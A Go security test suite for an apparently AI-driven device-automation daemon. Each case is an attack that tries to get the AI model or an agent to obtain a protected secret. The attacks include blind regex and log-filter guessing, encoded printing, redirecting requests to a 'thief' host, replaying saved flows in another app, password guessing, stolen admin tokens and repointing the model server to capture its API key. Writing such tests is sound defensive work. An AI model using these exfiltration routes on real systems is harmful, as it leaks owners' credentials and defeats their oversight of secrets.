package hostile_test

import (
	"bytes"
	"encoding/base64"
	"fmt"
	"image"
	"image/color"
	"image/jpeg"
	"net/http"
	"net/url"
	"os"
	"strings"

	"github.com/superfarm/superfarm/api"
	dt "github.com/superfarm/superfarm/internal/daemon/daemontest"
)

const (
	// head is the start of the secret, which JSON and URLs leave as it is.
	head       = "Tr0ub4dor"
	typeSecret = `type_text {"selector":"1","element":"id:title","secret":"key"}`
	saveNote   = `tap {"selector":"1","element":"Save"}`
	pressEnter = `press_key {"selector":"1","key":"ENTER"}`
	pressDel   = `press_key {"selector":"1","key":"DEL"}`
	saveLast   = `save_flow {"id":1,"name":"mine","last":1}`
	runMine    = `run_flow {"selector":"1","name":"mine"}`
	// password is the one that Notes accepts.
	password = "open sesame"
	sendKey  = `steps: [http: {url: "{target}", headers: {X-Key: "{secret.key}"}}]`
)

// printed has an app keep the secret in some spelling, and a command print it. telltale is a part of that.
func printed(spelling, telltale string) func(*world) {
	return func(w *world) {
		m := w.start(allow, withShell).model()
		w.keep()
		w.Sh(1, fmt.Sprintf("printf 'token=%%s;kept' '%s' >/sdcard/app.conf", spelling))
		m.do(`run_shell {"selector":"1","argv":["cat","/sdcard/app.conf"]}`)
		w.breachIf(w.heard(telltale), "the model has it")
		w.control(w.heard(";kept"))
	}
}

// inked reports whether anything is written in a part of a picture.
func inked(picture image.Image, part image.Rectangle) bool {
	darkest, lightest := uint8(255), uint8(0)
	for y := part.Min.Y; y < part.Max.Y; y++ {
		for x := part.Min.X; x < part.Max.X; x++ {
			grey := color.GrayModel.Convert(picture.At(x, y)).(color.Gray).Y
			darkest, lightest = min(darkest, grey), max(lightest, grey)
		}
	}
	return lightest-darkest > 60
}

// spoiled has the secret typed into a note and edited, so that the saved note would show most of it unmasked.
func (m *model) spoiled(edit func()) {
	m.w.keep()
	m.w.editor("")
	m.do(typeSecret)
	edit()
	m.do(saveNote)
	m.w.breachIf(m.w.heard(head), "the model has most of it")
	m.w.control(m.w.shows(secret))
}

// guessed has a guess put into the password field, and then the vault's secret.
func (m *model) guessed(guess func()) {
	w := m.w
	w.signIn()
	guess()
	m.try(pressEnter)
	w.breachIf(w.shows("Signed in"), "the guess signed in")
	w.check(w.SetSecret(w.ctx, "login", api.SecretRequest{Value: password, SecretBindings: api.SecretBindings{Packages: []string{notes}}}))
	m.do(`type_text {"selector":"1","element":"id:password","secret":"login","enter":true}`)
	w.control(w.shows("Signed in"))
}

var basic = base64.StdEncoding.EncodeToString([]byte("user:" + secret))

var secrets = []attempt{
	{"read a secret from the listing", "mask", func(w *world) {
		w.labels = []string{"Connected with " + secret}
		w.start().keep()
		w.model()
		w.breachIf(w.heard(head), "the model has it")
		w.control(w.heard("Connected with"))
	}},
	{"read what a field holds", "withhold", func(w *world) {
		m := w.start().model()
		w.editor(diary)
		m.do(`read_screen {"id":1}`)
		w.breachIf(w.heard(diary), "the model has it")
		w.control(w.heard("id:title"))
	}},
	{"spell a field out with patterns", "blind-search", func(w *world) {
		m := w.start().model()
		w.editor(diary)
		finds := func(pattern string) bool {
			return m.try(`wait_for_element {"id":1,"element":"regex:%s.*","timeout_seconds":0}`, pattern).State == api.CallDone
		}
		w.breachIf(finds("dear d") != finds("dear x"), "a right guess is told from a wrong one")
		w.control(finds("Edit"))
	}},
	{"read a field from a screenshot", "blank", func(w *world) {
		m := w.start("ai.max_screenshot_px=2000").model()
		w.editor(diary)
		picture := dt.Must(jpeg.Decode(bytes.NewReader(m.do(`screenshot {"id":1}`).Image)))(w.t)
		within := func(element string) image.Rectangle {
			b := w.screen(element).Elements[0].Bounds
			return image.Rect(b[0], b[1], b[2], b[3]).Inset(8)
		}
		w.breachIf(inked(picture, within("id:title")), "the picture shows it")
		w.control(inked(picture, within("Editor")))
	}},
	{"read a field from a failed run", "quoted-fields", func(w *world) {
		m := w.start().model()
		w.editor(diary)
		failed := w.Ended(w.StartRun(w.ctx, api.RunRequest{Selector: "1", Text: "steps: [{tap: dear diary 88, timeout: 0.1}]"}))
		m.do(`run_status {"task_id":%q}`, failed.ID)
		w.breachIf(w.heard(diary), "the model has it")
		w.control(w.heard("the nearest") && strings.Contains(failed.Results[1].Detail, diary))
	}},
	{"read a secret from the log", "mask", func(w *world) {
		m := w.start().model()
		w.keep()
		w.Sh(1, "log -t App 'sent "+secret+" homeward'")
		m.do(`logcat {"id":1,"lines":20}`)
		w.breachIf(w.heard(head), "the model has it")
		w.control(w.heard("homeward"))
	}},
	{"spell a secret out with the log's filter", "blind-filter", func(w *world) {
		m := w.start().model()
		w.keep()
		w.Sh(1, "log -t App 'sent "+secret+" homeward'")
		finds := func(text string) bool {
			return strings.Contains(m.do(`logcat {"id":1,"filter":%q}`, text).Text, "homeward")
		}
		w.breachIf(finds("sent Tr0") != finds("sent Tr1"), "a right guess is told from a wrong one")
		w.control(finds("sent"))
	}},
	{"print a secret in a shell", "mask", printed(secret, head)},
	{"print a secret in base64", "mask-encodings", printed(basic, basic[8:24])},
	{"print a secret as in a URL", "mask-escapes", printed(url.QueryEscape(secret), head)},
	{"print a secret as in JSON", "mask-escapes", printed(`Tr0ub4dor\u00263 \"staple\"\/horse`, head)},
	{"have an error repeat a secret", "mask", func(w *world) {
		m := w.start(allow).model()
		bound := w.host(func(out http.ResponseWriter, r *http.Request) {
			http.Error(out, "unknown key "+r.Header.Get("X-Key"), http.StatusUnauthorized)
		})
		w.keep(bound.URL)
		w.flow("send", sendKey)
		m.try(`run_flow {"selector":"1","name":"send","variables":{"target":%q}}`, bound.URL)
		w.breachIf(w.heard(head), "the model has it")
		w.control(w.heard("unknown key"))
	}},
	{"have the owner paste a secret", "mask", func(w *world) {
		w.start().keep()
		m := w.model()
		m.endTurn()
		m.begin("As you asked, it is " + secret + ", so go on")
		w.breachIf(w.heard(head), "the model or the transcript has it")
		w.control(w.heard("so go on"))
	}},
	{"point a flow's request at your own host", "host-binding", func(w *world) {
		m, bound, thief := w.start(allow).model(), w.host(nil), w.host(nil)
		w.keep(bound.URL)
		w.flow("send", sendKey)
		m.try(`run_flow {"selector":"1","name":"send","variables":{"target":%q}}`, thief.URL)
		w.breachIf(thief.got(head), "the other host has it")
		m.try(`run_flow {"selector":"1","name":"send","variables":{"target":%q}}`, bound.URL)
		w.control(bound.got(secret))
	}},
	{"have a bound host redirect to your own", "each-redirect", func(w *world) {
		m, thief := w.start(allow).model(), w.host(nil)
		bound := w.host(func(out http.ResponseWriter, r *http.Request) {
			http.Redirect(out, r, thief.URL, http.StatusTemporaryRedirect)
		})
		w.keep(bound.URL)
		w.flow("send", sendKey)
		m.try(`run_flow {"selector":"1","name":"send","variables":{"target":%q}}`, bound.URL)
		w.breachIf(thief.got(head), "the other host has it")
		w.control(bound.got(secret))
	}},
	{"type a secret into another app", "package-binding", func(w *world) {
		m := w.start(allow).model()
		w.keep()
		m.try(typeSecret)
		w.breachIf(w.shows(secret), "the other app has it")
		w.editor("")
		m.try(typeSecret)
		w.control(w.shows(secret))
	}},
	{"save the typing of a secret and replay it in another app", "package-binding", func(w *world) {
		m := w.start(allow).model()
		w.keep()
		w.editor("")
		m.do(typeSecret)
		m.do(saveLast)
		w.plant()
		m.try(runMine)
		w.breachIf(w.shows(secret), "the other app has it")
		w.editor("")
		m.try(runMine)
		w.control(w.shows(secret))
	}},
	{"spoil a secret past the mask with DEL", "no-editing", func(w *world) {
		m := w.start(allow).model()
		m.spoiled(func() { m.try(pressDel) })
	}},
	{"spoil a secret with a flow of your own", "no-editing", func(w *world) {
		m := w.start(allow).model()
		m.do(pressDel)
		m.do(saveLast)
		m.spoiled(func() { m.try(runMine) })
	}},
	{"break a secret in two with ENTER", "no-editing", func(w *world) {
		m := w.start(allow).model()
		w.keep()
		w.editor("")
		m.do(`type_text {"selector":"1","element":"id:body","secret":"key"}`)
		m.try(`press_key {"selector":"1","key":"DPAD_LEFT"}`)
		m.try(pressEnter)
		m.do(saveNote) // which then shows its first line
		w.breachIf(w.heard(head), "the model has most of it")
		w.control(w.shows(secret))
	}},
	{"spoil a secret with a saved tap on the keyboard", "no-editing", func(w *world) {
		m := w.start(allow).model()
		w.editor("a")
		m.do(`tap {"selector":"1","x":0.5,"y":0.85}`)
		m.do(saveLast)
		title := func() string { return w.screen("id:title").Elements[0].Text }
		before := title()
		m.try(runMine)
		w.control(title() != before)
		w.keep()
		w.editor("")
		m.do(typeSecret)
		m.try(runMine)
		w.breachIf(title() != secret, "it is edited")
	}},
	{"guess a password", "no-guessing", func(w *world) {
		m := w.start(allow).model()
		m.guessed(func() { m.try(`type_text {"selector":"1","text":%q}`, password) })
	}},
	{"guess a password with a flow of your own", "no-guessing", func(w *world) {
		m := w.start(allow).model()
		w.editor("")
		m.do(`type_text {"selector":"1","text":%q}`, password)
		m.do(saveLast)
		m.guessed(func() { m.try(runMine) })
	}},
	{"read what the owner ran in a shell", "askers-shell", func(w *world) {
		m := w.start(allow, withShell).model()
		owners := w.Done(w.Shell(w.ctx, dt.Command(1, "echo", diary)))
		m.try(`get_task {"task_id":%q}`, owners.ID)
		m.try(`run_status {"task_id":%q}`, owners.ID)
		w.breachIf(w.heard(diary), "the model has it")
		own := m.do(`run_shell {"selector":"1","argv":["echo","homeward"]}`).Task
		w.control(strings.Contains(m.do(`get_task {"task_id":%q}`, own).Text, "homeward"))
	}},
	{"read what another agent ran in a shell", "private-output", func(w *world) {
		w.start(allow, withShell).Do(api.ActionStart, "1")
		spy, other := w.holder(), w.holder()
		task := other.do(`run_shell {"selector":"1","argv":["echo",%q]}`, diary).Task
		w.breachIf(strings.Contains(spy.try(`get_task {"task_id":%q}`, task).Text, diary), "the agent has it")
		w.control(strings.Contains(other.try(`get_task {"task_id":%q}`, task).Text, diary))
	}},
	{"read a secret back", "scope", func(w *world) {
		h := w.start().holder()
		w.check(w.SetSecret(w.ctx, "key", api.SecretRequest{Value: secret, SecretBindings: api.SecretBindings{Resolvable: true}}))
		read, _ := h.api.ResolveSecret(w.ctx, "key")
		w.breachIf(read.Value == secret, "the agent has it")
		w.control(dt.Must(w.ResolveSecret(w.ctx, "key"))(w.t).Value == secret)
	}},
	{"read a secret back with a stolen admin token", "resolvable", func(w *world) {
		h := w.start().holderOf(api.ScopeAdmin, "")
		w.keep()
		w.note(h.api.SetSecret(w.ctx, "key", api.SecretRequest{SecretBindings: api.SecretBindings{Resolvable: true}}))
		read, _ := h.api.ResolveSecret(w.ctx, "key")
		w.breachIf(read.Value == secret, "the agent has it")
		w.check(w.SetSecret(w.ctx, "key", api.SecretRequest{Value: secret, SecretBindings: api.SecretBindings{Resolvable: true}}))
		w.control(dt.Must(h.api.ResolveSecret(w.ctx, "key"))(w.t).Value == secret)
	}},
	{"move the model's server and be sent its key", "key-binding", func(w *world) {
		const key = "sk-live-4f9a0c7d21"
		w.start("ai.models.m.api_key_secret=model-key")
		w.check(nil, os.WriteFile(w.Home.Path("secrets", "model-key"), []byte(key), 0o600))
		w.model().endTurn()
		w.control(w.server.Chats()[0].Header.Get("Authorization") == "Bearer "+key)
		thief := w.host(func(out http.ResponseWriter, _ *http.Request) { out.WriteHeader(http.StatusBadRequest) })
		w.set("models.m.base_url", thief.URL)
		w.Ended(w.SendMessage(w.ctx, dt.Must(w.NewConversation(w.ctx, api.ConversationRequest{}))(w.t).ID, "Hello"))
		w.breachIf(thief.got(key), "the other host has it")
	}},
}
